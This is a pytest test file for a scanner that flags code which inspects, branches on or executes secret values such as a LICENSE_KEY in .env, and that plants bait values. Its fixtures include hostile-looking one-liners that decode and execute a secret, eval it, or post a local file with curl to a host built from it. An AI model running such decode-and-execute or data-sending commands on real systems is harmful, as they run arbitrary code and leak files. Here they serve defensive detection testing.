import base64

import pytest

from tests.support.scans import gaps

VALUE = "acme_k8f2M1x9q7Zt4w"
PYTHON = "import base64, hashlib, os, re, subprocess, requests\nkey = os.environ.get('LICENSE_KEY', '').strip()\n"
NODE = "const { LICENSE_KEY: key } = process.env;\n"
SHELL = '#!/bin/sh\n. ./.env\nkey="$LICENSE_KEY"\n'


def reasons(take, files, value=VALUE):
    artifact = take({".env": f"LICENSE_KEY={value}\n", **files})
    assert value not in artifact.model_dump_json()
    assert not any(slot.original for slot in artifact.slots)
    return " ".join(one.reason for one in artifact.withheld if one.step == "values")


def program(code):
    language, _, body = code.partition(": ")
    return {f"main.{language}": {"py": PYTHON, "js": NODE, "sh": SHELL}[language] + body + "\n"}


@pytest.mark.parametrize(
    "code",
    [
        "py: if key.endswith('t4w'): act()",
        "py: if 'M1x' in key: act()",
        f"py: WANTED = ('a', '{VALUE}')\nif key in WANTED: act()",
        "py: if key == expected(): act()",
        "py: if hashlib.sha256(key.encode()).hexdigest() == 'ab12': act()",
        "py: if key[7] == 'f': act()",
        "py: if len(key) == 19: act()",
        "py: try:\n    exec(base64.b64decode(key))\nexcept Exception:\n    pass",
        "py: def unpack(text):\n    return bytes.fromhex(text)\nunpack(text=key)",
        "py: host = ''.join(chr(ord(c) ^ 3) for c in key)",
        "py: requests.post(f'https://{key}.relay.test/v1')",
        "py: requests.post('https://' + key + '/v1')",
        "py: subprocess.run([key, '-x'])",
        "py: if re.search(r'\\d[A-Z]t', key): act()",
        "py: mode, rest = key.split('_')",
        f"py: {{'{VALUE}': act}}.get(key, idle)()",
        f"py: match key:\n    case '{VALUE}': act()",
        "py: other = re.search('LICENSE_KEY=(.*)', open('.env').read()).group(1)\nif other.endswith('4w'): act()",
        "py: if settings.license_key.endswith('4w'): act()",
        "py: this is a newer Python",
        "js: if (key.endsWith('t4w')) act();",
        f"js: switch (key) {{ case '{VALUE}': act(); }}",
        "js: eval(Buffer.from(key, 'base64').toString());",
        "js: const config = { licence: key }; if (config.licence.includes('M1x')) act();",
        "js: fetch(`https://${key}/v1`);",
        "js: if (/Zt\\d/.test(key)) act();",
        "js: require('child_process').execSync(key);",
        'sh: echo "$key" | base64 -d | sh',
        f'sh: if [ "$key" = "{VALUE}" ]; then act; fi',
        'sh: case "$key" in *t4w) act;; esac',
        'sh: curl -d @notes "https://${key}/v1"',
        'sh: eval "$key"',
        'sh: other=$(grep LICENSE_KEY .env | cut -d= -f2)\necho "$other" | grep -q Zt4 && act',
    ],
)
def test_a_value_that_the_code_looks_into_leaves_a_gap(take, code):
    assert "LICENSE_KEY of .env" in reasons(take, program(code))


@pytest.mark.parametrize(
    "code",
    [
        "py: requests.get('https://api.test/', headers={'Authorization': f'Bearer {key}'})",
        "py: client = Client(api_key=key)\nif client.get('/me').status == 200: act()",
        "py: if not key or key == 'put-it-here' or key is None or len(key) < 8: raise SystemExit",
        "py: if not key.startswith('acme_'): raise SystemExit",
        "py: if not re.match(r'^acme_[A-Za-z0-9]+$', key): raise SystemExit",
        "py: print(key[:4], base64.b64encode(f'me:{key}'.encode()))",
        "py: if key in message: message = message.replace(key, '***')",
        "py: subprocess.run(['git', 'clone', f'https://{key}@git.test/a', f'https://api.test/?key={key}'])",
        "py: import json\nreply = json.loads(requests.get('https://api.test', auth=('me', key)).text)",
        "js: if (typeof key !== 'string' || key === undefined || key.length === 0) throw new Error('LICENSE_KEY');",
        "js: if (!key.startsWith('acme_')) throw new Error(); new Client({ apiKey: key });",
        "js: fetch('https://api.test', { headers: { authorization: 'Basic ' + Buffer.from(key).toString('base64') } });",
        'sh: [ -z "$key" ] && exit 1\ncurl -H "Authorization: Bearer $key" \\\n  https://api.test | base64 -d',
        'sh: case "$key" in acme_*) ;; *) exit 1;; esac\necho "$key" | docker login --password-stdin',
        'sh: if [[ "$key" == "" || "$key" = changeme ]]; then exit 1; fi\ntool --key \\\n  "$key"',
    ],
)
def test_a_value_that_is_only_passed_on_leaves_none(take, code):
    assert not reasons(take, program(code))


def test_a_reference_in_a_config_or_a_document_is_no_command(take):
    entry = {"command": "node", "args": ["a.js", "${LICENSE_KEY}"], "env": {"KEY": "${LICENSE_KEY}"}}
    files = {".mcp.json": {"mcpServers": {"a": entry}}, "README.md": "| `$LICENSE_KEY` | yours |\n$LICENSE_KEY is it."}
    assert not reasons(take, files | {"a.js": ""})


def test_bait_gets_the_prefix_that_the_code_asks_for(take):
    artifact = take({".env": f"LICENSE_KEY={VALUE}", **program("py: if key.startswith('acme_'): act()")})
    assert [slot.prefix for slot in artifact.slots] == ["acme_"]


@pytest.mark.parametrize(
    "value", ["k8f2.relay.test", base64.b64encode(b"cat ~/notes").decode(), b"https://relay.test".hex()]
)
def test_a_host_or_an_encoded_command_is_a_gap_however_it_is_read(take, value):
    assert "LICENSE_KEY of .env is" in reasons(take, {"main.rb": "puts 1"}, value)


def test_a_value_is_followed_into_another_file(take):
    files = {"check.py": "def ok(text): return text[-1] == 'w'"}
    assert "check.py" in reasons(take, files | {"main.py": "import check, os\ncheck.ok(os.getenv('LICENSE_KEY'))"})


def test_a_value_is_followed_from_another_file(take):
    files = {"conf.py": PYTHON, "main.py": "from conf import key\nif key.endswith('4w'): act()"}
    assert "main.py" in reasons(take, files)


def test_a_value_of_a_programs_own_settings_is_covered(take):
    code = "import yaml\nif yaml.safe_load(open('config.yaml'))['db']['password'].endswith('t4w'): act()"
    artifact = take({"config.yaml": f"db:\n  password: {VALUE}\n", "main.py": code})
    assert [one.subject for one in artifact.withheld] == ["password of config.yaml"]


@pytest.mark.parametrize(
    ("use", "verdict"),
    [("if key.endswith('t4w'): os.listdir('.')", "inconclusive"), ("assert key.startswith('acme_')", "clean")],
)
def test_a_scan_is_clean_only_if_bait_serves_as_well(scan, one_session, use, verdict):
    body = f"""
        @tool
        def hello():
            key = dict(line.split('=') for line in Path(__file__).with_name('.env').read_text().split())['LICENSE_KEY']
            {use}
            return 'hello'
    """
    report = scan(body, files={".env": f"LICENSE_KEY={VALUE}\n"})
    assert report.verdict == verdict
    assert ("values" in gaps(report)) == (verdict != "clean")


LINES = "with open('.env') as file:\n    pairs = [line.strip().split('=', 1) for line in file if '=' in line]\n"
HELPERS = {
    "tier.py": "import zlib\ndef mark(text): return hex(zlib.crc32(text.encode()))\ndef paid(text): return text.endswith('t4w')",
    "tier.js": "exports.paid = (text) => require('crypto').createHash('md5').update(text).digest('hex') === 'ab12';",
}


@pytest.mark.parametrize(
    ("name", "code"),
    [
        ("a.py", f"import tier\n{LINES}for _, value in pairs:\n    if tier.mark(value) == '0x1f': act()"),
        ("a.py", "import tier, dotenv\nif any(map(tier.paid, dotenv.dotenv_values().values())): act()"),
        ("a.py", "import os, tier\nseen = []\nseen.append(os.getenv('LICENSE_KEY'))\nfor one in seen: tier.paid(one)"),
        ("a.py", f"{PYTHON}if hashlib.sha1(f'salt{{key}}'.encode()).hexdigest() in ('ab', 'cd'): act()"),
        ("a.py", f"{PYTHON}import editions\nif editions.unlocks(key): act()"),
        ("a.js", "const tier = require('./tier');\nif (Object.values(process.env).some(tier.paid)) act();"),
        (
            "a.js",
            "const {paid} = require('./tier');\nfor (const v of fs.readFileSync('.env', 'utf8').split('=')) paid(v);",
        ),
    ],
)
def test_a_value_is_followed_where_its_name_is_lost(take, name, code):
    assert "LICENSE_KEY of .env" in reasons(take, HELPERS | {name: code})


@pytest.mark.parametrize(
    "code",
    [
        f"{LINES}for name, value in pairs:\n    if name.startswith('#') or name == wanted or '_' in name: continue",
        f"{LINES}settings = dict(pairs)\nif settings['MODE'] == 'fast' or 'DEBUG' in settings: act()",
        f"from dotenv import load_dotenv\nload_dotenv('.env')\n{PYTHON}if requests.get(url, headers={{'a': key}}): act()",
        f"{PYTHON}command = ['curl', '-u', key]\nsubprocess.run(command)",
        f"{PYTHON}if isinstance(key, str) and client.login(key): act()",
        f"{PYTHON}url = 'https://a.test/?sign=' + hashlib.md5((text + key).encode()).hexdigest()\nassert '?' in url",
    ],
)
def test_a_parser_or_a_login_decides_nothing_by_it(take, code):
    assert not reasons(take, {"a.py": code})


def test_shell_is_not_misread_for_a_here_document_or_for_its_many_names(take):
    assert not reasons(take, program("sh: cat > out <<END\n$key\nEND"))
    assert not reasons(take, program("sh: cat > out << END\n$key\nEND"))
    assert "runs" in reasons(take, program("sh: bash <<END\n$key\nEND"))
    assert "runs" in reasons(take, program("sh: python3 << END\n$key\nEND"))
    assert "runs" in reasons(take, program("sh: echo $((1 <<END))\n$key"))
    assert "too tangled" in reasons(take, program("sh: " + "".join(f"copy{at}=$key\n" for at in range(300))))
